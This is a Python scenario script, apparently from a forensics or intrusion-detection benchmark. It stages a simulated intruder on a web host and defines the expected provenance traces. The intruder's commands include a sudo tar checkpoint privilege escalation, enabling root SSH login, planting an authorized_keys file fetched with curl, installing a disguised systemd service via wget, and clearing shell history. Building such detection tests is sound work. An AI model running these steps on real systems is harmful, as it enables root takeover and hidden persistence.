"""An intruder who may run tar with sudo has it start a root shell, opens SSH to root, and hides a key and a service."""

from bench.stories.guest.logins import ANY_HOST_CHORES, CHORE_FILES, SSHD, SUDO, Login
from bench.stories.guest.machine import put
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

SETTINGS, KEYS, UNIT = "/etc/ssh/sshd_config", "/root/.ssh/authorized_keys", "/etc/systemd/system/ntp-check.service"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    put("/etc/sudoers.d/app", "app ALL=(root) NOPASSWD: /usr/bin/tar\n", 0o440)
    source = stage.address()
    stage.world.files["id.pub"] = b"ssh-ed25519 not-a-real-key\n"
    stage.world.files["unit"] = b"[Service]\nExecStart=/bin/true\n"

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "app@web1") as intruder:
            intruder.do_chores(stage.random, ANY_HOST_CHORES, 2)
            intruder.type("sudo -n -l")
            shell = "env PS1='<1 0.0.0.0 0> ' bash --norc"
            intruder.type(f'sudo tar cf /dev/null /dev/null --checkpoint=1 --checkpoint-action=exec="{shell}"')
            intruder.type(f"sed -i 's/^PrintMotd no/PermitRootLogin yes/' {SETTINGS}")
            intruder.type(f"cd /root/.ssh; curl -s -o authorized_keys http://{source}/id.pub")
            intruder.type(f"cd /etc/systemd/system; wget -q http://{source}/unit; mv unit ntp-check.service")
            intruder.type("unset HISTFILE; exit")
        site.await_visits(30, 60)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "tar": process("tar"),
        "root shell": process("bash", "bash --norc"),
        "sed": process("sed"),
        "settings": file(SETTINGS),
        "source": connection(source),
        "curl": process("curl"),
        "keys": file(KEYS),
        "wget": process("wget"),
        "unit": file(UNIT),
    }
    rise = [Step("login", "shell", SSHD), Step("shell", "tar", SUDO), Step("tar", "root shell", ("dash", "env"))]
    settings, keys = chain("root shell", "sed", "settings"), chain("root shell", "curl", "keys")
    unit = chain("root shell", "wget", "unit")
    return Truth(
        roles,
        [
            Trace("backward", f"file:{KEYS}", [*rise, *keys, Step("source", "curl")], ("login",), fallback="curl"),
            Trace("backward", f"file:{UNIT}", [*rise, *unit], entry=("login",), fallback="wget"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", [*rise, *settings, *keys, *unit], cleans_up=True),
        ],
        leftovers=("settings", "keys", "unit"),
        by_products=(*CHORE_FILES, "*/.wget-hsts"),
    )
